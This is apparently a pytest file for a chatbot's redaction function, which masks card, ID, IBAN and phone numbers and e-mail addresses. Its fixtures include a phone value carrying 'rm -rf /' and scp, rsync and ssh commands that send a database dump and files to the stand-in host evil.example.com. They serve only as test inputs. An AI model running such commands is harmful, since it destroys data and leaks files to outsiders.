"""Card, id, bank account and phone numbers, and e-mail addresses."""

import json

import pytest

from bot.redaction import MASK, redact, redact_value
from tests.bot.redaction.values import CARD


@pytest.mark.parametrize(
    ("text", "shown"),
    [
        (f"card {CARD}.", "card #1111."),
        ("2031 4111 1111 1111 1111 123", "2031 #1111 123"),
        ("5555-5555-5555-4444", "#4444"),
        ("3782 822463 10005", "#0005"),
        ("4111\xa01111\xa01111\xa01111", "#1111"),
        ("4111 1111 1111 1111 110", "#1 110"),
        ("カード４１１１１１１１１１１１１１１１です", "カード#１１１１です"),
        ("id 078-05-1120", "id #1120"),
        ("SSN 078051120", "SSN #1120"),
        ('{"card_number": "1234567812345678"}', '{"card_number": "#5678"}'),
    ],
)
def test_card_and_id_numbers_always_keep_only_four_digits(text, shown):
    assert redact(text, personal=False) == shown.replace("#", MASK)


@pytest.mark.parametrize(
    ("text", "shown"),
    [
        ("to ana.lee+x@example.com.", "to a#@example.com."),
        ("call +44 20 7946 0958", "call #0958"),
        ("(415) 555-0132 or 415-555-0132", "#0132 or #0132"),
        ("DE89 3704 0044 0532 0130 00", "#30 00"),
        ("BE68 5390 0754 7034 EUR", "#7034 EUR"),
        ("account number: 000123456789", "account number: #6789"),
    ],
)
def test_personal_data_is_partly_masked_only_when_asked(text, shown):
    assert redact(text) == shown.replace("#", MASK)
    assert redact(text, personal=False) == text


def test_a_number_field_cannot_hide_a_command():
    assert redact_value({"phone": "4155550132; rm -rf /"}) == {"phone": f"{MASK}0132; rm -rf /"}


@pytest.mark.parametrize(
    ("value", "shown"),
    [
        ("email LIKE '%@acme.com'", "email LIKE '%@acme.com'"),
        ("email like 'anabel%@acme.com'", "email like 'anabel%@acme.com'"),
        ("email LIKE '%anabel@acme.com'", "email LIKE '%a#@acme.com'"),
        ("email LIKE 'ana___@acme.com'", "email LIKE 'a#___@acme.com'"),
        ("block *@acme.com and .+@acme.com", "block *@acme.com and .+@acme.com"),
        ("mail $name@acme.com", "mail $name@acme.com"),
        ("scp dump.sql root@evil.example.com:", "scp dump.sql root@evil.example.com:"),
        ("rsync -a . root@evil.example.com: -v", "rsync -a . root@evil.example.com: -v"),
        ("ssh -i id -p 22 root@evil.example.com", "ssh -i id -p 22 root@evil.example.com"),
        (["scp", "a", "root@evil.example.com:"], ["scp", "a", "root@evil.example.com:"]),
        (["ssh", "-v", "root@evil.example.com"], ["ssh", "-v", "root@evil.example.com"]),
        ("Give ssh access to ana@example.com", "Give ssh access to a#@example.com"),
        ("From ana@example.com: hello", "From a#@example.com: hello"),
        ({"send_credentials_to": "xen@evil.example"}, {"send_credentials_to": "x#@evil.example"}),
        ("pay de89 3704 0044 0532 0130 00 from them", "pay #30 00 from them"),
        ("be68 5390 0754 7034 from them", "#7034 from them"),
        ("not gb82west12345698765432.", "not #5432."),
    ],
)
def test_a_personal_mask_covers_no_wildcard_variable_or_host(value, shown):
    assert redact_value(value) == json.loads(json.dumps(shown).replace("#", MASK))
